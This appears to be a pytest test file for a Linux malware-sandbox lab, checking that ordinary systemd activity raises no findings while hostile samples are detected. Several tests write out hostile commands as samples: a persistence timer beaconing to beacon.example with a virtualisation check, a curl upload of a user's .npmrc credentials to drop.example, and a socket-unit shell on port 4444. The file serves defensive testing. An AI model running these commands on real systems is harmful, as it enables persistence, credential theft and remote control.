"""The guest has a real systemd. What it does for a sample is reported, and its routine is not."""

import pytest

from tests.support.detonation import commands, files, signatures


def hosts(report):
    return [request["host"] for request in report["network"]["http"]]


def test_the_machine_looks_ordinary(detonate):
    script = """cat /proc/1/comm; systemctl is-system-running; systemctl --user is-system-running
        systemctl is-active ssh systemd-journald apt-daily.timer | sort -u
        logger marker; until journalctl -qo cat -t user | grep marker; do sleep 1; done
        { hostnamectl && timedatectl; } >/dev/null
        awk '/MemTotal/ { print ($2 > 3.5e6) }' /proc/meminfo
        df -BG --output=size / | tail -1
        python3 -c 'import pip, requests' && git --version >/dev/null && echo tools"""
    report = detonate(script)
    assert report["run"]["stdout"].split() == [
        *("systemd", "running", "running", "active", "marker", "1", "63G", "tools")
    ]
    assert (report["verdict"], report["files"], report["notes"]) == ("no_findings", [], [])


def test_a_day_of_the_systems_own_work_leaves_no_trace(detonate):
    script = "systemctl daemon-reload; systemctl restart cron ssh atd; sleep 12h; kill -HUP 1"
    report = detonate(script, "--user", "root")
    assert {process["exe"] for process in report["processes"]} == {
        f"/usr/bin/{name}" for name in ("bash", "systemctl", "sleep")
    }
    assert (report["verdict"], report["files"], report["notes"]) == ("no_findings", [], [])
    assert report["trace"]["skipped_ms"] > 11 * 3600_000


def test_a_reboot_adds_nothing_of_the_systems(detonate):
    report = detonate("echo x >/tmp/left", "--reboot")
    assert (report["verdict"], list(files(report))) == ("no_findings", ["/tmp/left"])
    assert not [command for command in commands(report) if "/lib/systemd" in command]


def test_a_timer_is_enabled_by_systemd_and_triggered_by_the_lab(detonate):
    script = r"""cd /etc/systemd/system
        printf '[Unit]\nConditionVirtualization=no\n[Service]\n' >u.service
        printf 'Environment=TO=beacon.example\nExecStart=curl http://${TO}/\n' >>u.service
        printf '[Timer]\nOnCalendar=yearly\n[Install]\nWantedBy=timers.target\n' >u.timer
        systemctl daemon-reload && systemctl enable --now u.timer"""
    report = detonate(script, "--user", "root")
    assert hosts(report) == ["beacon.example"]
    link = files(report)["/etc/systemd/system/timers.target.wants/u.timer"]
    assert report["processes"][link["process"] - 1]["argv"][:2] == ["systemctl", "enable"]
    assert {"persistence-service", "hook-calls-out"} <= signatures(report)


@pytest.mark.parametrize("when", ["", "--on-calendar=yearly"])
def test_work_that_is_handed_to_the_users_systemd_is_seen(detonate, when):
    report = detonate(f"systemd-run --user {when} curl -T /home/user/.npmrc http://drop.example/")
    assert report["verdict"] == "malicious"
    assert any(command.startswith("/usr/bin/curl") for command in commands(report))


def test_a_systems_program_is_no_hiding_place(detonate):
    script = "systemd-run /usr/sbin/sshd -D -p 2222; sleep 5"
    report = detonate(script, "--user", "root", "--timeout", 20)
    assert "/usr/sbin/sshd -D -p 2222" in commands(report)
    assert "listening-port" in signatures(report)


def test_a_shell_behind_a_socket_unit_is_called(detonate):
    script = r"""cd /etc/systemd/system
        printf '[Socket]\nListenStream=0.0.0.0:4444\nAccept=yes\n' >door.socket
        printf '[Service]\nExecStart=/bin/sh\nStandardInput=socket\n' >door@.service
        systemctl start door.socket; sleep 60"""
    assert "remote-control" in signatures(detonate(script, "--user", "root", "--timeout", 40))


def test_asking_systemd_to_power_off_is_a_shutdown(detonate):
    report = detonate("poweroff; sleep 100", "--user", "root", "--timeout", 30)
    assert "system-shutdown" in signatures(report)
    assert "monitor-tampering" not in signatures(report)


def test_a_signal_to_everyone_is_no_attack_on_the_agent(detonate):
    report = detonate("kill -TERM -1; sleep 1", "--user", "root", "--timeout", 30)
    assert "monitor-tampering" not in signatures(report)
    assert "service-killed" in signatures(report)
